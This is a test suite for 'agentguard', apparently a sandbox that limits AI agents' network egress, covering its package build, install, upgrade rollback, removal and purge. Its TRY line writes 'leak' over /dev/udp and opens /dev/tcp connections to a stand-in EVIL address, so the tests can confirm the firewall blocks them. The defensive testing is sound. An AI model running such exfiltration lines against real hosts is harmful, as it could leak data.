import t from 'tap';
import { EVIL } from '../testbed/addresses.js';
import { buildDeb, hostWithoutNode, scratchFor } from '../testbed/deb.js';
import { CHECKOUT } from '../testbed/host.js';
import { filesWith, newValue, setSecret } from '../testbed/inspection.js';
import { relayPid } from '../testbed/relay-use.js';
import { checked, quote, shell } from '../testbed/shell.js';

const scratch = scratchFor(t);
const here = (script) => checked(shell(`set -e; cd ${scratch}; ${script}`));
const build = async (...args) => (await checked(buildDeb(...args))).trim();

// The next release differs in its program and its table, so that an upgrade restarts and reloads everything.
await here(`chmod 755 .; mkdir first next again source
  tar -C ${quote(CHECKOUT)} -c package.json README.md LICENSE dist docs templates rollback packaging | tar -C source -x
  cp -a source later
  sed -i 's/"version": ".*"/"version": "99.0.0-rc.1"/' later/package.json
  sed -i '0,/chain refuse {/s//chain later {}\\n  &/' later/templates/firewall/egress.nft`);
const env = { SOURCE_DATE_EPOCH: 1_700_000_000 };
const [first, next, host] = await Promise.all([
  build(`${scratch}/first`, { env }),
  build(`${scratch}/next`, { source: `${scratch}/later` }),
  hostWithoutNode(t),
]);
await host.copyIn(scratch, '/opt/debs', 'first next');

const state = () => host.must(`dpkg-query --show --showformat '\${db:Status-Status}' agentguard`);
const accounts = async () => (await host.run('grep -oE "^(ai-sandbox|egress-relay|dev-user)" /etc/passwd')).stdout;
const tables = () => host.must('nft list tables');
const value = newValue();

t.test('anyone builds the same bytes, whatever their umask', async (t) => {
  await here(`chmod -R go= source; chown -R 65534 source again; cp ${quote(process.execPath)} source/node`);
  await here(`dpkg-deb --fsys-tarfile ${first} | tar -xO ./usr/lib/agentguard/node.license >licence`);
  const source = `${scratch}/source`;
  const again = await build(`${scratch}/again`, {
    source,
    builder: source,
    env: { ...env, AGENTGUARD_NODE: `${source}/node`, AGENTGUARD_NODE_LICENSE: `${scratch}/licence` },
    prefix: ['setpriv', '--reuid=65534', '--regid=65534', '--clear-groups', 'sh', '-c', 'umask 077; exec "$@"', 'sh'],
  });
  t.equal((await shell(`cmp ${first} ${again}`)).code, 0);
  const access = await here(`dpkg-deb --contents ${again} | cut -d ' ' -f 1,2 | LC_ALL=C sort -u`);
  t.equal(access, '-rw-r--r-- root/root\n-rwxr-xr-x root/root\ndrwxr-xr-x root/root\n');
  t.match(next, /agentguard_99\.0\.0~rc\.1-1_\w+\.deb$/);
});

t.test('a Node that cannot be carried is refused', async (t) => {
  const refusals = {
    // It has its work done by a library, as a distribution's Node has by libnode.
    '/usr/bin/curl': /needs libcurl\S+, so the .deb cannot carry it.*nodejs\.org/s,
    '/usr/bin/ldd': /is not a program that is linked against glibc/,
    '/absent': /is not a program/,
    [`${scratch}/source/node`]: /licence .* was not found.*AGENTGUARD_NODE_LICENSE/s,
  };
  for (const [AGENTGUARD_NODE, stderr] of Object.entries(refusals))
    t.match(await buildDeb(scratch, { env: { AGENTGUARD_NODE } }), { code: 1, stdout: /^$/, stderr });
});

t.test('the package makes no install until it is asked to', async (t) => {
  t.match(await host.must('dpkg --install /opt/debs/first/*.deb'), 'agentguard install');
  t.same([await accounts(), await tables()], ['', '']);
  t.match(await host.must('zcat /usr/share/man/man1/{agentguard,sandbox-exec}.1.gz'), '.TH AGENTGUARD');
  t.match(await host.must('. /usr/share/bash-completion/completions/agentguard; complete -p'), 'agentguard');
});

t.test('it does the main job', async (t) => {
  await host.must('agentguard install --allow good.test; mkdir project; agentguard workspace add project', {
    user: 'op',
  });
  await setSecret(host, 'KEY', value, '--host good.test');
  t.match(await host.inSandbox('curl -sS https://good.test http://evil.test'), { stdout: /hello.*blocked/s });
  t.equal(await host.world.forbiddenPackets(), 0);
});

const TRY = `echo leak >/dev/udp/${EVIL.v4}/7000; : </dev/tcp/${EVIL.v4}/7000; : </dev/tcp/${EVIL.v6}/7000`;
/** Each in a directory of its own, where it counts its tries. */
const AGENTS = { project: 'sandbox-exec', job: 'agentguard run --' };
const countOf = (directory) => `wc -l </home/op/${directory}/tries`;
const tries = () => Promise.all(Object.keys(AGENTS).map(async (one) => Number(await host.must(countOf(one)))));

/** Does something while the agents try, and gives its result once they have been seen to go on. */
async function underTheAgents(t, script, options) {
  const before = await tries();
  const result = await host.run(script, options);
  const after = await tries();
  for (const [index, directory] of Object.keys(AGENTS).entries()) {
    t.ok(
      after[index] > before[index],
      `the agent in ${directory} tried ${after[index] - before[index]} times meanwhile`,
    );
    await host.until(`test $(${countOf(directory)}) -gt ${after[index]}`);
  }
  t.equal(await host.world.forbiddenPackets(), 0, 'and nothing arrived');
  return result;
}

t.test('a launch and a run start to try a forbidden address, which their operator can reach', async (t) => {
  await host.must(TRY, { user: 'op' });
  t.ok((await host.world.forbiddenPackets()) >= 3);
  const agent = `mkfifo /tmp/idle; while :; do ${TRY}; echo >>tries; read -t 0.005 <>/tmp/idle; done`;
  for (const [directory, start] of Object.entries(AGENTS)) {
    await host.background(`mkdir -p ${directory}; cd ${directory}; ${start} bash -c ${quote(agent)}`, { user: 'op' });
    await host.until(`test -s /home/op/${directory}/tries`);
  }
});

t.test('an upgrade that fails leaves the earlier release at work', async (t) => {
  // The new sudoers entry is the last step, by when the table and the services have been replaced.
  await host.must(`mv /usr/sbin/visudo /root/; printf '#!/bin/sh\\necho out of order >&2; exit 1' >/usr/sbin/visudo
    chmod 755 /usr/sbin/visudo; chmod 400 /etc/sudoers.d/50-agentguard`);
  const upgrade = await underTheAgents(t, 'apt-get install -y /opt/debs/next/*.deb 2>&1');
  t.match(upgrade, { code: 100, stdout: /done\S* Start the relay.*undone.*dpkg --configure agentguard/s });
  t.equal(await state(), 'half-configured');
  t.notMatch(await host.must('agentguard --version; nft list ruleset'), /99\.0\.0|chain later/);
  t.match(await host.inSandbox('curl -sS http://good.test'), { stdout: /hello/ });
  await host.must('mv /root/visudo /usr/sbin/');
});

t.test('an upgrade keeps the policy, the secrets, the workspaces and the boundary', async (t) => {
  const kept = `cat /etc/agentguard/policy.yaml /var/lib/agentguard/ca.pem /etc/sudoers.d/50-agentguard
    agentguard secret list --json; agentguard workspace list --json`;
  const [before, relay] = [await host.must(kept), await relayPid(host)];
  const upgrade = await underTheAgents(t, 'dpkg --configure agentguard', { env: { SUDO_USER: 'stranger' } });
  t.match(upgrade, { code: 0, stdout: /The boundary holds/ });
  t.equal(await state(), 'installed');
  t.match(await host.must('type -p agentguard; agentguard --version'), '/usr/local/bin/agentguard\n99.0.0-rc.1');
  t.match(await host.must('nft list table inet agentguard_egress'), 'chain later');
  t.not(await relayPid(host), relay);
  t.equal(await host.must(kept), before);
  await host.world.requests();
  await host.inSandbox('curl -sS -H "Authorization: Bearer $KEY" https://good.test');
  t.match(await host.world.requests(), [{ headers: { authorization: `Bearer ${value}` } }]);
});

t.test('removing it ends the agents and rolls back', async (t) => {
  const agents = 'pgrep --full "^bash -c [m]kfifo"';
  await host.must(`${agents}; dpkg --remove agentguard`);
  t.equal((await host.run(agents)).code, 1);
  t.equal(await host.world.forbiddenPackets(), 0);
  t.same([await accounts(), await tables()], ['', '']);
  t.equal(await host.must('getfacl --skip-base --recursive /home/op'), '');
  t.match(await filesWith(host, value), [/^\/var\/lib\/agentguard-kept\//]);
});

t.test('purging it leaves nothing', async (t) => {
  await host.must('dpkg --purge agentguard');
  t.same(await filesWith(host, value), []);
  const names = `\\( -name '*agentguard*' -o -name '*sandbox*' \\) ! -type c ! -path '*/opt/debs/*'`;
  t.equal(await host.must(`find /.testbed/upper /home /run ${names}`), '');
});
